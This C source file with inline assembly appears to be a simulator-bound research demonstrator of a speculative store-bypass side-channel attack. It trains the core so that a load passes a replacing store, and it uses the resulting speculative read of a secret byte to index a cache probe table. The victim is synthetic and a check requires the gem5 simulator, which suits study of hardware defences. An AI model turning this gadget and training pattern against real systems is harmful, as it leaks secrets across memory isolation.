/*
 * The victim replaces a request that it must not serve by a harmless one, and then serves whichever
 * it finds. A load that passes the replacing store finds the first.
 */
#include "../common/user_victim.h"
#include "m5ops.h"

struct request {
    const uint8_t* byte;
    const uint8_t* table;
};

static uint8_t secret[SECRET_BYTES] __attribute__((aligned(64)));
static const uint8_t zero;
static const struct request harmless = {&zero, &zero};
static const struct request* current;
static const struct request** const volatile place[8] __attribute__((aligned(64))) = {&current};
static const uint8_t* probe;

/* **where = replacement; then reads the line of its table that the request at *cell selects. */
void replace_and_serve(const struct request** const volatile* where,
                       const struct request* replacement, const struct request** cell);
__asm__(".text; .balign 64; .type replace_and_serve, @function\n"
        "replace_and_serve: mfence\n"
        "                   movq (%rdi), %rax\n"
        "                   movq %rsi, (%rax)\n"
        "                   movq (%rdx), %rcx\n"
        "                   movq (%rcx), %rsi\n"
        "                   movq 8(%rcx), %rdx\n"
        "                   movzbl (%rsi), %eax\n"
        "                   imull $4160, %eax\n"
        "                   movzbl (%rdx,%rax), %eax\n"
        "                   ret\n"
        ".size replace_and_serve, . - replace_and_serve");

/* The store goes elsewhere, until the core believes that this load never depends on it. */
static void train(void) {
    static const struct request* elsewhere;
    static const struct request** const where = &elsewhere;
    current = &harmless;
    for (int n = 0; n < 8; ++n) replace_and_serve(&where, &harmless, &current);
}

static long ask_for_secret(unsigned index) {
    static long served;
    static struct request forbidden;
    forbidden = (struct request){&secret[index], probe};
    current = &forbidden;
    (void)*(volatile uint8_t*)secret; /* the victim's own use keeps it cached */
    replace_and_serve(place, &harmless, &current);
    return ++served;
}

int main(int argc, char** argv) {
    require_simulator();
    probe = share_pages()->probe;
    read_secret(secret);
    wp_watch(secret, sizeof secret);

    const struct attack attack = {probe, place, train, ask_for_secret};
    return demonstrate(&attack, argc, argv);
}
